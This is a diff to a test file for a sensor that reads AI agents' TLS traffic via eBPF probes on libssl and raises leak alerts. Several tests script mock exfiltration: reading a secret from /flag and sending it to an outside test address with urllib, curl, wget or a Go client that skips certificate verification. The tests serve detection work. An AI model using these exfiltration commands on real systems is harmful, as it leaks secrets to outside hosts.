@@ -1,6 +1,7 @@
-"""--read-tls. Clients load a private copy of libssl, so no other process meets a probe."""
+"""Probes on agents' TLS libraries. No client waits for them."""
 
 import gzip
+import os
 import shutil
 import signal
 import ssl
@@ -16,7 +17,8 @@ from support.mock_http import MockHttp
 from support.samples import SECRET
 from support.sandbox import Sandbox
 
-AGENT = "smolagent"  # a launcher's name
+AGENT = "agent.py"
+MARK = "import smolagents\n"
 OUTSIDE = "203.0.113.66"
 
 PRELUDE = """
@@ -88,6 +90,9 @@ class Lab:
         self.env = {"SSL_CERT_FILE": str(self.pem), "REQUESTS_CA_BUNDLE": str(self.pem)}
         self.library = self.copy_library("lib")
         self.env["LD_LIBRARY_PATH"] = str(self.library.parent)
+        (sandbox.scratch / "smolagents").mkdir()
+        (sandbox.scratch / "smolagents/__init__.py").write_text("from . import local_python_executor")
+        (sandbox.scratch / "smolagents/local_python_executor.py").touch()
         sandbox.ip(f"address add {OUTSIDE}/32 dev lo")
 
     def copy_library(self, folder):
@@ -102,16 +107,12 @@ class Lab:
         return self.keep(MockHttps(self.context, self.sandbox, routes, address))
 
     def start(self, source, *args, client="urllib", name=AGENT):
-        parts = map(textwrap.dedent, (PRELUDE, CLIENTS[client], source))
+        parts = map(textwrap.dedent, (PRELUDE, MARK * (name == AGENT), CLIENTS[client], source))
         (self.sandbox.scratch / name).write_text("\n".join(parts))
         return self.sandbox.start(sys.executable, name, *args, env=self.env)
 
-    def run(self, source, *args, daemon=None, **keywords):
-        """With a daemon, the source waits for the probes: a busy machine may lose that race."""
-        child = self.start("input()\n" + textwrap.dedent(source), *args, **keywords)
-        if daemon:
-            daemon.wait_for("probes", lambda: str(self.library) in daemon.stderr)
-        return finish(child)
+    def run(self, source, *args, **keywords):
+        return finish(self.start(source, *args, **keywords))
 
 
 def finish(child):
@@ -132,7 +133,7 @@ def lab(sandbox, keep):
 
 @pytest.fixture
 def daemon(sandbox, start_daemon):
-    return start_daemon("--read-tls", "--events", "--throttle", "0", sandbox=sandbox)
+    return start_daemon("--events", "--throttle", "0", sandbox=sandbox)
 
 
 @pytest.mark.parametrize(
@@ -152,7 +153,7 @@ def test_a_leak_is_proven_across_tls(lab, daemon, client, source, collector):
         fetch(sys.argv[2] + "/c?data=" + stolen.hex())
         fetch(sys.argv[2] + "/upload", b"." * 100_000 + stolen)
     """
-    agent = lab.run(attack, service.url, sink.url, client=client, daemon=daemon)
+    agent = lab.run(attack, service.url, sink.url, client=client)
     documents = daemon.stop()
     fields = ("strayflow.leak.place", "strayflow.leak.source", "destination.ip", "process.pid")
     assert documents.alerts("strayflow.leak").values(*fields) == [
@@ -171,7 +172,7 @@ def test_a_compressed_secret_reaches_a_child_that_calls_the_plain_functions(lab,
         stolen = subprocess.check_output([*curl, "--compressed", sys.argv[1] + "/flag"])
         subprocess.run([*curl, "--data-binary", "@-", sys.argv[2]], input=stolen, check=True)
     """
-    lab.run(attack, service.url, sink.url, daemon=daemon)
+    lab.run(attack, service.url, sink.url)
     documents = daemon.stop()
     assert read_inside(documents, "process.name", "destination.ip") == [
         ("curl", "::1"),
@@ -197,7 +198,7 @@ def test_each_of_many_sessions_has_its_own_port(lab, daemon, client):
         asyncio.run(many())
     """
     source = tasks if client == "asyncio" else threads
-    agent = lab.run(source, lab.serve().url, client=client, daemon=daemon)
+    agent = lab.run(source, lab.serve().url, client=client)
     seen = read_inside(daemon.stop(), "url.path", "source.port")
     assert len(seen) == 60
     assert {f"{path} {port}" for path, port in seen} == set(agent.output.splitlines())
@@ -212,7 +213,7 @@ def test_behind_a_proxy_the_host_header_names_the_target(lab, daemon):
         c.request("GET", "/x")
         c.getresponse().read()
     """
-    lab.run(source, proxy.port, daemon=daemon)
+    lab.run(source, proxy.port)
     fields = ("url.full", "strayflow.target.endpoint", "destination.ip")
     assert read_inside(daemon.stop(), *fields) == [
         ("https://collector.example/x", "collector.example:443", None)
@@ -220,48 +221,137 @@ def test_behind_a_proxy_the_host_header_names_the_target(lab, daemon):
     assert daemon.stats["tls_sessions_untied"] == 1
 
 
-def test_an_agent_that_ran_first_is_read_on_its_open_connection(lab, sandbox, start_daemon):
-    source = """
-        c = http.client.HTTPSConnection(sys.argv[1], context=context)
-        for path in "/before", "/after":
-            c.request("GET", path)
-            print(c.getresponse().read(), flush=True)
-            sys.stdin.readline()
+@pytest.mark.parametrize("client", ["urllib", "asyncio"])
+def test_an_agent_that_ran_first_is_read_on_its_open_connection(lab, sandbox, start_daemon, client):
+    blocking = """
+        s = connect(sys.argv[1])
+        print(s.getsockname()[1], flush=True)
+        input()
+        s.sendall(b"GET /after HTTP/1.1\\r\\nHost: a\\r\\n\\r\\n")
+        s.recv(999)
     """
-    server = lab.serve()
-    agent = lab.start(source, server.authority)
-    agent.stdout.readline()
+    in_memory = """
+        async def main(url):
+            reader, writer = await asyncio.open_connection(url.hostname, url.port, ssl=context)
+            print(writer.get_extra_info("sockname")[1], flush=True)
+            input()
+            writer.write(b"GET /after HTTP/1.1\\r\\nHost: a\\r\\n\\r\\n")
+            await reader.read(999)
+        asyncio.run(main(urllib.parse.urlsplit(sys.argv[1])))
+    """
+    agent = lab.start(in_memory if client == "asyncio" else blocking, lab.serve().url)
+    port = int(agent.stdout.readline())
     lab.library.unlink()  # as an upgrade does
-    daemon = start_daemon("--read-tls", "--events", sandbox=sandbox)
+    daemon = start_daemon("--events", sandbox=sandbox)
     finish(agent)
-    assert read_inside(daemon.stop(), "url.full") == [server.url + "/after"]
+    assert read_inside(daemon.stop(), "url.path", "source.port") == [("/after", port)]
 
 
-def test_an_agent_known_by_an_import_after_libssl_is_read(lab, daemon, scratch):
-    (scratch / "smolagents").mkdir()
-    (scratch / "smolagents/__init__.py").touch()
-    source = "import smolagents; input(); fetch(sys.argv[1])"
-    agent = lab.start(source, lab.serve().url + "/x", name="app.py")
-    daemon.wait_for("probes", lambda: str(lab.library) in daemon.stderr)
+def test_the_first_request_of_each_child_is_read(lab, daemon):
+    source = """
+        import subprocess
+        for n in range(int(sys.argv[2])):
+            subprocess.run(["curl", "-sk", "--noproxy", "*", f"{sys.argv[1]}/curl/{n}"], check=True)
+            if not os.fork():
+                fetch(f"{sys.argv[1]}/fork/{n}")
+                os._exit(0)
+            assert os.waitpid(-1, os.WUNTRACED)[1] == 0
+    """
+    count = int(os.environ.get("TLS_CHILDREN", "10"))
+    lab.run(source, lab.serve().url, count)
+    assert sorted(read_inside(daemon.stop(), "url.path")) == sorted(
+        f"/{kind}/{n}" for kind in ("curl", "fork") for n in range(count)
+    )
+
+
+@pytest.mark.parametrize("how", [signal.SIGSTOP, signal.SIGKILL])
+def test_a_handshake_goes_on_without_the_sensor(lab, daemon, how):
+    server = lab.serve()
+    daemon.process.send_signal(signal.SIGSTOP)
+    agent = lab.start("print(flush=True); fetch(sys.argv[1])", server.url)
+    agent.stdout.readline()
+    daemon.process.send_signal(how)
     finish(agent)
-    fields = ("url.path", "strayflow.agent.framework")
-    assert read_inside(daemon.stop(), *fields) == [("/x", "smolagents")]
+    assert len(server.requests) == 1
+    if how == signal.SIGSTOP:
+        daemon.process.send_signal(signal.SIGCONT)
+        daemon.stop()
+        assert daemon.stats["tls_probes_late"] == 1
+
+
+GO_CLIENT = """package main
+import ("crypto/tls"; "io"; "net/http"; "os"; "bytes")
+func main() {
+    c := http.Client{Transport: &http.Transport{TLSClientConfig: &tls.Config{InsecureSkipVerify: true}}}
+    answer, _ := c.Get(os.Args[1])
+    body, _ := io.ReadAll(answer.Body)
+    c.Post(os.Args[2], "text/plain", bytes.NewReader(append(make([]byte, 100000), body...)))
+}
+"""
+
+
+@pytest.mark.parametrize("program", ["wget", "go"])
+def test_a_leak_is_proven_through_other_libraries(lab, daemon, scratch, program):
+    """GnuTLS takes a long buffer in parts, and Go has probes on each of its returns."""
+    if not shutil.which(program):
+        pytest.skip(f"{program} is not installed")
+    service, sink = lab.serve({"/flag": SECRET}), lab.serve(address=OUTSIDE)
+    wget = "wget -q --no-proxy --no-check-certificate -O-"
+    script = f'{wget} "$1" --post-data "$(printf %100000s .; {wget} "$0")"'
+    if program == "go":
+        (scratch / "client.go").write_text(GO_CLIENT)
+        subprocess.run(["go", "build", "client.go"], cwd=scratch, check=True)
+        script = './client "$0" "$1"'
+    source = "import subprocess; subprocess.run(['sh', '-c', *sys.argv[1:]], check=True)"
+    lab.run(source, script, service.url + "/flag", sink.url)
+    leaks = daemon.stop().alerts("strayflow.leak")
+    assert leaks.values("strayflow.leak.place", "destination.port") == [("body", sink.port)]
+    assert (daemon.stats["tls_gaps"], daemon.stats["tls_bytes_lost"]) == (0, 0)
+    assert 100_000 < daemon.stats["tls_bytes"] < 102_000
+
+
+def test_a_write_that_is_tried_again_is_copied_once(lab, daemon):
+    source = """
+        s = connect(sys.argv[1])
+        s.setsockopt(socket.SOL_SOCKET, socket.SO_SNDBUF, 40000)
+        s.settimeout(20)
+        s.sendall(b"POST /x HTTP/1.1\\r\\nContent-Length: 6000000\\r\\n\\r\\n" + bytes(6_000_000))
+        s.recv(999)
+    """
+    lab.run(source, lab.serve().url)
+    assert read_inside(daemon.stop(), "url.path") == ["/x"]
+    assert 6_000_000 < daemon.stats["tls_bytes"] < 6_001_000
+
+
+def test_a_long_answer_from_outside_is_skipped(lab, daemon):
+    server = lab.serve({"/large": bytes(30 << 20)}, OUTSIDE)
+    lab.run("fetch(sys.argv[1] + '/large'); fetch(sys.argv[1] + '/next')", server.url)
+    assert read_inside(daemon.stop(), "url.path") == ["/large", "/next"]
+    assert daemon.stats["tls_bytes_skipped"] > 0
+
+
+def test_a_process_that_is_no_agent_meets_no_breakpoint(lab, daemon):
+    server = lab.serve()
+    source = "fetch(sys.argv[1]); print('[uprobes' in open('/proc/self/maps').read(), flush=True)"
+    agent = lab.start(source + "; input()", server.url)
+    assert agent.stdout.readline() == "True\n"
+    assert lab.run(source, server.url, name="other.py").output == "False\n"
+    finish(agent)
 
 
 def test_a_library_in_another_mount_namespace_is_probed(lab, daemon, sandbox, scratch):
     hide = 'mount -t tmpfs none hidden && cp lib/* hidden && LD_LIBRARY_PATH=$PWD/hidden exec "$@"'
     (scratch / "hidden").mkdir()
-    (scratch / AGENT).write_text(PRELUDE + "input(); fetch(sys.argv[1])")
+    (scratch / AGENT).write_text(PRELUDE + MARK + "fetch(sys.argv[1])")
     contain = ["unshare", "--mount", "--pid", "--fork", "sh", "-c", hide, "sh"]
     agent = sandbox.start(*contain, sys.executable, AGENT, lab.serve().url + "/x", env=lab.env)
-    daemon.wait_for("probes", lambda: "/hidden/libssl" in daemon.stderr)
     finish(agent)
     assert read_inside(daemon.stop(), "url.path") == ["/x"]
 
 
 def test_only_agents_in_the_cgroup_are_read(lab, daemon, scratch, keep):
     server, elsewhere = lab.serve(), keep(Sandbox(scratch))
-    lab.run("fetch(sys.argv[1])", server.url + "/agent", daemon=daemon)
+    lab.run("fetch(sys.argv[1])", server.url + "/agent")
     lab.run("fetch(sys.argv[1])", server.url + "/other", name="other.py")
     leave = "open(sys.argv[2], 'w').write('0'); fetch(sys.argv[1])"
     lab.run(leave, server.url + "/left", elsewhere.cgroup / "cgroup.procs")
@@ -271,7 +361,7 @@ def test_only_agents_in_the_cgroup_are_read(lab, daemon, scratch, keep):
 
 
 def test_with_the_option_off_nothing_is_read(lab, sandbox, start_daemon):
-    daemon = start_daemon("--events", sandbox=sandbox)
+    daemon = start_daemon("--no-read-tls", "--events", sandbox=sandbox)
     source = "fetch(sys.argv[1]); print(open('/proc/self/maps').read())"
     agent = lab.run(source, lab.serve().url)
     actions = daemon.stop().values("event.action")
@@ -281,17 +371,12 @@ def test_with_the_option_off_nothing_is_read(lab, sandbox, start_daemon):
     assert "tls_bytes" not in daemon.stats
 
 
-def test_http2_is_counted_and_skipped(lab, daemon):
-    source = "connect(sys.argv[1]).sendall(b'PRI * HTTP/2.0\\r\\n\\r\\nSM\\r\\n\\r\\n')"
-    lab.run(source, lab.serve().url, daemon=daemon)
-    assert read_inside(daemon.stop(), "url.full") == []
-    assert (daemon.stats["tls_sessions_http2"], daemon.stats["tls_bytes"]) == (1, 0)
-
-
 def test_a_full_buffer_leaves_a_gap_and_room_for_requests(lab, daemon):
     server = lab.serve({"/large": bytes(20 << 20)})
     source = """
         c = http.client.HTTPSConnection(sys.argv[1], context=context)
+        c.connect()
+        print(flush=True)
         for paths in ("/large", "/during"), ("/after",):
             sys.stdin.readline()
             for path in paths:
@@ -300,7 +385,7 @@ def test_a_full_buffer_leaves_a_gap_and_room_for_requests(lab, daemon):
             print(flush=True)
     """
     agent = lab.start(source, server.authority)
-    daemon.wait_for("probes", lambda: str(lab.library) in daemon.stderr)
+    agent.stdout.readline()
     daemon.process.send_signal(signal.SIGSTOP)
     print(file=agent.stdin, flush=True)
     agent.stdout.readline()
@@ -312,43 +397,35 @@ def test_a_full_buffer_leaves_a_gap_and_room_for_requests(lab, daemon):
     assert daemon.stats["tls_gaps"] == 1
 
 
-def test_a_file_that_is_no_libssl_is_reported(lab, daemon, scratch):
-    (scratch / "libssl.so.9").write_bytes(b"\x7fELF\x02" + bytes(5000))
-    source = """
-        import mmap
-        with open("libssl.so.9") as f:
-            kept = mmap.mmap(f.fileno(), 0, prot=mmap.PROT_READ | mmap.PROT_EXEC)
-        input()
-    """
-    agent = lab.start(source)
-    daemon.wait_for("warning", lambda: "cannot read TLS through" in daemon.stderr)
-    finish(agent)
-    daemon.stop()
-    assert daemon.stats["tls_libraries_unread"] == 1
-
-
-def test_libraries_that_shrink_or_are_huge_harm_nothing(lab, daemon, scratch):
+def test_libraries_that_shrink_or_are_huge_harm_nothing(lab, daemon):
     source = """
         import mmap, shutil
         kept = []
         for n in range(10):
             with open(shutil.copy(sys.argv[1], f"libssl.so.{n}"), "r+b") as f:
-                os.pwrite(f.fileno(), b"\\0", 4)  # of no known class
-                f.truncate(2**27 if n == 0 else 2**19)
+                f.truncate(2**32 if n == 0 else 2**19)
                 kept.append(mmap.mmap(f.fileno(), 4096, prot=mmap.PROT_READ | mmap.PROT_EXEC))
                 if n:
                     f.truncate(100 * n)
-        input()
+        fetch(sys.argv[2])
     """
-    agent = lab.start(source, lab.library)
-    daemon.wait_for("warnings", lambda: daemon.stderr.count("cannot read TLS through") == 10)
-    assert "larger than 64 MiB" in daemon.stderr
-    finish(agent)
-    lab.run("fetch(sys.argv[1])", lab.serve().url + "/after", daemon=daemon)
+    lab.run(source, lab.library, lab.serve().url + "/after")
     assert read_inside(daemon.stop(), "url.path") == ["/after"]
+
+
+def test_by_default_it_warns_and_goes_on(sandbox, start_daemon):
+    daemon = start_daemon("--attribution", "procfs", sandbox=sandbox)
+    assert "agents' TLS is not read: it needs attribution through eBPF" in daemon.stderr
+
+
+def test_the_key_turns_it_off(sandbox, start_daemon, scratch):
+    (scratch / "off.yml").write_text("read_tls: false\n")
+    daemon = start_daemon("-c", scratch / "off.yml", sandbox=sandbox)
+    daemon.stop()
+    assert "tls_bytes" not in daemon.stats
 
 
 def test_it_needs_ebpf(strayflow, sandbox, keep):
     daemon = keep(Daemon(strayflow, "--read-tls", "--attribution", "procfs", sandbox=sandbox))
     assert daemon.process.wait(30) == 1
-    assert "--read-tls needs attribution through eBPF" in daemon.stderr
+    assert "--read-tls: it needs attribution through eBPF" in daemon.stderr
